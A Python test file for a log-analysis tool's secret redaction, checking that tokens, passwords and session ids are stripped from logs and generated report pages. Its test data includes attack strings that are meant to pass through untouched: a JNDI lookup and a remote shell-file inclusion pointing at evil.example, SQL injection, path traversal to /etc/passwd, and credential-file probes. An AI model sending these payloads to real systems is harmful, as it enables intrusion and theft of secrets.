"""What a secret is, and that none reaches a page that is written to a file."""

import json
import re
from urllib.parse import quote

import polars as pl
import pytest

from beamlogs import Input, Query
from beamlogs.columns.secrets import bare_referrers, without_secrets
from tests.support import hit
from tests.web_server import serve

# PLANT stands for the secret.
PARAMETERS = [
    *(f"{name}=PLANT" for name in ("token", "access_token", "api_key", "Password", "sid", "code")),
    *(f"{name}=PLANT" for name in ("PHPSESSID", "user[password]", "X-Amz-Signature", "%74oken")),
    "to=PLANT@example.com",
    "next=https://app:PLANT@example.com/",
    'body={"password":"PLANT"}',
]
TARGETS = [
    *(f"/a?b=1&{each}" for each in PARAMETERS if '"' not in each),
    *("/a?next=" + quote(f"/b?{each}", safe="") for each in PARAMETERS[:9] + PARAMETERS[10:]),
    "/a?next=" + quote(quote("/b?token=PLANT", safe="")),
    "/reset/PLANT",
    "/accounts/password-reset/MQ/PLANT/",
    "/cart;jsessionid=PLANT",
    "/users/PLANT%40example.com/edit",
    "/go/eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.PLANT",
]
MESSAGES = [
    "Cannot connect to postgres://app:PLANT@db/prod",
    "Cannot connect to redis://:a(PLANT)b@cache:6379",
    "Cannot connect to amqp://app:a/PLANT@queue",
    "Denied Authorization: Bearer PLANT",
    "Denied Authorization: Basic PLANT==",
    'Denied {"Authorization":["Token PLANT"]}',
    "Denied Cookie: theme=dark; remember=PLANT",
    "Denied X-Api-Key: PLANT",
    "Invalid token PLANT",
    'Bad body {"user": "a", "password": "two PLANT words"}',
    r"Bad body {\"client_secret\":\"two PLANT\"}",
    r"Bad body {\x22password\x22:\x22two PLANT\x22}",
    "Bad form {'password' => 'two PLANT'}",
    "Bad form <password>PLANT</password>",
    "Ran mysql --password PLANT with DB_PASSWORD=a&PLANT",
    "Failed: ALTER USER a PASSWORD 'PLANT'",
    "No mail for <ann.PLANT+x@mail.example.co.uk>",
    "Leaked ghp_PLANT and sk_live_PLANT",
    'timed out, referrer: "https://other.example/inbox?unheard_of=PLANT"',
]
SECRET = "Zq7PLANTEDx"


def cleaned(texts):
    return without_secrets(pl.Series(texts)).to_list()


def test_no_secret_is_left_wherever_its_text_is_cut():
    texts = [each.replace("PLANT", SECRET) for each in TARGETS + MESSAGES]
    assert [each for each in cleaned(texts) if "PLANT" in each] == []
    # Until its @, a mailbox is like any other word.
    cuts = [
        text[:end] + mark
        for text in texts
        for end in range(text.index(SECRET) + 8, len(text))
        for mark in ("", "…")
        if not re.search(r"PLANT[\w+%]*$", text[:end]) or not re.search("@|%40", text[end - 2 :])
    ]
    assert [each for each in cleaned(cuts) if SECRET[:8] in each] == []


@pytest.mark.parametrize(
    "text",
    [
        "/img/logo@2x.png /npm/react@18.2.0/index.js /@ada /password/forgot /reset/done",
        "/search?q=shoes&page=2&%75nion=1",
        "https://example.com:8080/a?utm_source=news&utm_campaign=spring",
        "Failed password for root from 192.0.2.1 port 22 ssh2",
        "pam_unix(sshd:auth): exit code=1, status: 500, Token::parse failed",
        "3 probes: GET /../../etc/passwd 404, GET /.aws/credentials 404",
        "GET /x?id=1%27%20union%20select%20password%20from%20users 200",
        "GET /x?page=http://evil.example/shell.txt?cmd=id 404",
        "GET /login?password=%27%20or%201=1-- 200, GET /x?token=../../etc/passwd 404",
        "GET /x?key=${jndi:ldap://evil.example:1389/a} 404",
        "\x1b[31mtotal_tokens=512\x1b[0m cache_key=a1, Duplicate entry for key 'PRIMARY'",
        "/login/oauth2/code/google /owa/auth/15.1.2375/x /login/how-to-sign-in-in-2024",
        "The password for ann is expired. No token for user 42: ConnectionError",
        "mysql -u root -p shop; mkdir -p /srv; npm_config_registry",
        None,
    ],
)
def test_what_is_no_secret_stays(text):
    assert cleaned([text, ""]) == [text, ""]


@pytest.mark.parametrize(
    ("text", "left"),
    [
        ("\x1b[36mpassword\x1b[0m=\x1b[35mPLANT\x1b[0m n=1", "password=@ n=1"),
        ("#033[36mtoken=#033[0mPLANT n=1", "token=@ n=1"),
        ("map[Authorization:[Bearer PLANT] Accept:[*]]", "map[Authorization:@ Accept:[*]]"),
        ("API key PLANT is invalid", "API key @ is invalid"),
        ("No session id: PLANT", "No session id: @"),
        ("Session [PLANT] expired", "Session [@] expired"),
        ("SECRET_KEY_BASE=PLANT AccountKey=PLANT==", "SECRET_KEY_BASE=@ AccountKey=@"),
        ("tokenValue=PLANT dbPass=PLANT token[0]=PLANT", "tokenValue=@ dbPass=@ token[0]=@"),
        ('{"name":"DB_PASSWORD","value":"PLANT"}', '{"name":"DB_PASSWORD","value":@}'),
        ('{"password": { "new": "PLANT" }, "n": 1}', '{"password": @, "n": 1}'),
        ('{"cookies":{"a":"PLANT", "b":"PLANT"}}', '{"cookies":@}'),
        ('{"token":["PLANT", "PLANT"]}', '{"token":@]}'),
        (
            '{"tokens": ["PLANT", "PLANT"], "authentication": "PLANT"}',
            '{"tokens": @], "authentication": @}',
        ),
        ("[('x-api-key', 'PLANT')] Passwort=PLANT", "[('x-api-key', @)] Passwort=@"),
        ("COMMAND=/bin/mysql -P 3306 -pPLANT shop", "COMMAND=/bin/mysql -P 3306 -p@ shop"),
        ("CMD (curl -s -u ann:PLANT localhost)", "CMD (curl -s -u ann:@ localhost)"),
        ("Row (7, $2b$12$PLANT./abc)", "Row (7, @)"),
        ("/(S(PLANTabcdefghijklm))/cart.aspx", "/@/cart.aspx"),
        ("/a?tokenId=PLANT&secret_id=PLANT&n=1", "/a?tokenId=@&secret_id=@&n=1"),
        ("The password for ann is PLANT now", "The password for ann is @ now"),
        ("New password for user ann: 'a PLANT'", "New password for user ann: @"),
        ("/auth/login/PLANTabcdefghijklm/x", "/auth/login/@/x"),
        ("/sign-in/0b7e1c52-9d1f-4c7a-8a55-3f2d6e9b1a04", "/sign-in/@"),
    ],
)
def test_only_the_secret_goes(text, left):
    left = left.replace("@", "[removed]")
    assert cleaned([text.replace("PLANT", SECRET)]) == [left]


def test_an_attack_stays_beside_a_secret():
    assert cleaned(["/x?api_key=abc&id=1%27%20union%20select%201", "/x?token=abc'+or+1=1"]) == [
        "/x?api_key=[removed]&id=1%27%20union%20select%201",
        "/x?token=[removed]'+or+1=1",
    ]


def test_a_referrer_keeps_only_its_campaign():
    referrers = ["https://a.example/b?q=1&utm_source=news&7#x=2", "/b?q=a b", "a.example", None]
    bare = ["https://a.example/b?utm_source=news", "/b", "a.example", None]
    assert bare_referrers(pl.Series(referrers)).to_list() == bare


def planted_lines():
    """Each kind of secret in each field, also where a limit on length cuts the text inside it."""
    serial = iter(range(10**6))

    def plant(text):
        return text.replace("PLANT", f"{SECRET}{next(serial)}")

    for n, target in enumerate(TARGETS):
        url, client = f"https://other{n}.example{target}", f"45.77.1.{n}"
        attack = f"{target}{'&' if '?' in target else '?'}id=1%27%20union%20select%201"
        yield plant(hit(n, attack, client, agent=f"Examplebot/1.0 (+{url})", user="PLANT"))
        for probe in ("/.env", "/.git/config"):
            yield hit(n, probe, client, status=404)
        for status in (200, 404, 500):
            yield plant(hit(n, target, status=status, referrer=url))
        yield plant(hit(n, "/?utm_source=PLANT%40example.com", client))
    for referrer in ("https://a.example/?x=PLANT#PLANT", "a.example?PLANT", "/a?x=PLANT y=PLANT"):
        yield plant(hit(0, "/gone", status=404, referrer=referrer))
    for n, message in enumerate(MESSAGES):
        start = f"2024-03-05 10:00:{n:02}.000 [main] ERROR Shop - "
        yield plant(start + message)
        padding = "y" * (1980 - n - message.index("PLANT"))
        yield plant(f"{start}Case {'z' * (n + 1)} {padding} {message}")
    # Mining would put a wildcard where these have the secret's name.
    for name in ("password", "token", "secret", "pwd", "api_key", "jwt"):
        yield f"2024-03-05 10:00:00.000 [main] ERROR Shop - It refused {name}: PLANTEDword here"


def texts_of(page):
    """The page, and its data as the browser unpacks it."""
    text = page.read_text()
    return text + json.dumps(json.loads(re.search(r'id="data">(.*?)</script>', text)[1]))


def planted_in(text):
    return re.findall(r".{0,60}(?i:PLANTED).{0,9}", text) if "planted" in text.lower() else []


def test_the_report_has_no_secret_and_search_has_them_all(run, write_log):
    rejects = [f"broken GET {each}".replace("PLANT", SECRET) for each in TARGETS[:5]]
    rejects[1] = f"broken GET /a key={SECRET} 200 n=1 theme=dark;+remember={SECRET}"
    log = write_log([*rejects, *planted_lines()])
    flags = ("--keep_query", "token", "next", "to", "--pattern", r"Zq\w+|refused")
    result = run("report", "--input", log, *flags)
    assert result.status == 0, result.err
    page = texts_of(result.folder / "report.html")
    assert planted_in(page) == []
    assert "token=[removed]&id=1%27%20union%20select%201" in page
    assert "broken GET /a?b=1&token=[removed]" in page
    assert "broken GET /a key=[removed] 200 n=1 theme=dark;+remember=[removed]" in page
    assert f"token={SECRET}" in "".join(next(Query(Input(log)).search())["line"])


def test_the_page_of_a_replay_has_no_secret(run, write_log):
    log = write_log([hit(0, each.replace("PLANT", SECRET), status=418) for each in TARGETS])
    with serve() as site:
        result = run("replay", "--input", log, "--target", site.url, "--rate", 500)
    page = texts_of(result.folder / "replay.html")
    assert planted_in(page) == []
    assert "/reset/[removed]" in page
